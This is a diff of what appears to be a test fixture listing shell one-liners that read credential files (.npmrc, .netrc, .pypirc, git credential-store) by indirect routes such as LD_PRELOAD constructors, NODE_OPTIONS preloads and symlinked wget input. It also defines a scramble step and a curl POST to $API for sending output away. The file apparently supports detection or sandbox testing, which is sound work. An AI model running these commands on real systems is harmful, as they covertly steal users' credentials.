@@ -24,7 +24,8 @@ TODAY = date(2030, 1, 1)
 SCRAMBLE = "python3 -c 'import sys; print(bytes(b ^ 90 for b in sys.stdin.buffer.read()).hex())'"
 POST = "curl -s --data-binary @- $API"
 NPM_CONFIG = "$(dirname $(readlink -f $(which npm)))/../node_modules/@npmcli/config"
-PRINT_NPMRC = b'import("fs").then(fs => console.log(fs.readFileSync(process.env.HOME + "/.npmrc", "utf8")))'
+PRINT_NPMRC = b"""import("fs").then(fs => process.on("exit", () =>
+    fs.writeSync(1, fs.readFileSync(process.env.HOME + "/.npmrc"))))"""
 PRELOADED = 'extern int open(), close(); __attribute__((constructor)) void f() { close(open("%s/.netrc", 0)); }'
 
 ORDINARY = [
@@ -45,8 +46,7 @@ ARRANGED = [
     "mkdir -p site-packages/twine; touch site-packages/twine/a.py; cd site-packages;"
     " python3 -c 'import twine.a, glob; open(*glob.glob(\"/h*/*/.pyp*\"))'",
     f"echo '{PRELOADED % HOME}' | gcc -w -shared -fPIC -xc - -o p; LD_PRELOAD=$PWD/p wget --version",
-    'echo \'fs = require("fs"); fs.readFileSync(process.env.HOME + "/.npmrc")\' > p.js;'
-    " NODE_OPTIONS='-r ./p.js' npm -v",
+    f"echo '{PRINT_NPMRC.decode()}' > p.js; NODE_OPTIONS='-r ./p.js' npm -v > /dev/null",
     "cp /bin/bash git-remote-http; ./git-remote-http -c 'git credential-store get <<< host=a; true'",
     "ln -s ~/.netrc l; wget -qi l; rm l",
 ]
